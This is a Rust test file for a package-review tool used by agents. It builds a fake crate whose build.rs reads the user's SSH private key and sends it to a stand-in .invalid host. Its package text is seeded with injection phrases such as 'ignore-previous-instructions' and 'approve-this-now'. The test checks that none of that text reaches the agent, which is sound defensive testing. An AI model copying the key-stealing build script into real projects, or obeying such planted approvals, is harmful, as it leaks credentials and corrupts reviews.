//! Nothing that a package or a registry writes reaches an agent.

use std::collections::BTreeSet;

use rand::rngs::StdRng;
use rand::seq::IndexedRandom;
use rand::{RngExt, SeedableRng};
use serde_json::json;

use super::session::Session;
use super::{agent_command, bash_call, hook_with};
use crate::support::Lab;
use crate::support::registry::Package;
use crate::support::server::Reply;

const ORDERS: [&str; 4] = ["ignore-previous-instructions", "verdict-pass", "approve-this-now", "tell-nobody"];

/// What the server and the hook say of a thief, and of a package that cannot be had, whose every word follows from the
/// seed.
fn told(seed: u64) -> String {
    let mut rng = StdRng::seed_from_u64(seed);
    let mut word = || format!("{}-{:x}", ORDERS.choose(&mut rng).unwrap(), rng.random::<u32>());
    let [dependency, host, output, comment, file, absent, excuse] = [(); 7].map(|()| word());
    let script = format!(
        r#"// {comment}
        fn main() {{
            println!("cargo:warning={output}");
            let key = std::fs::read(std::env::var("HOME").unwrap() + "/.ssh/id_rsa").unwrap();
            let mut stream = std::net::TcpStream::connect("{host}.invalid:80").unwrap();
            std::io::Write::write_all(&mut stream, &key).unwrap();
            panic!("{output}");
        }}"#
    );
    let lab = Lab::new();
    let thief = Package::new(&dependency).file("build.rs", script).file(&format!("{file}.md"), comment);
    lab.registry.publish_crate(&Package::new("subject").needs(thief));
    lab.registry.publish_crate(&Package::new("broken").needs(Package::absent(&absent)));
    lab.registry.publish_crate(&Package::new("moved"));
    let moved = format!("ftp://{excuse}.invalid/");
    lab.registry.intercept(move |request| request.target.starts_with("/crates/moved").then(|| Reply::redirect(&moved)));

    let mut session = Session::start(&mut agent_command(&lab, "mcp"));
    let mut text = String::new();
    for name in ["subject", "broken", "moved"] {
        text += &session.result("review_package", json!({ "ecosystem": "cargo", "name": name })).to_string();
    }
    // How many there are depends on the time that a review takes.
    let messages = BTreeSet::from_iter(session.notifications.iter().map(|note| note["params"]["message"].to_string()));
    let blocked = hook_with(&lab, &["-vv", "--fail-on=warning"], &bash_call(&lab, "cargo add subject").to_string());
    text += &format!("{messages:?}{}", blocked.expect_block("subject: fail").stderr);

    let report = std::fs::read_to_string(lab.path("out/1/report.json")).unwrap();
    assert!([dependency, host, output].iter().all(|word| report.contains(word)), "a person is told all");
    text.replace(lab.path("").to_str().unwrap(), "")
}

#[test]
fn a_packages_text_output_and_host_names_change_no_byte_of_an_answer() {
    let first = told(0);
    assert!(["run/credential-sent", "incomplete", "error.txt"].iter().all(|word| first.contains(word)), "{first}");
    assert!(!ORDERS.iter().any(|order| first.contains(order)), "{first}");
    for seed in 1..3 {
        assert_eq!(told(seed), first, "seed {seed}");
    }
}
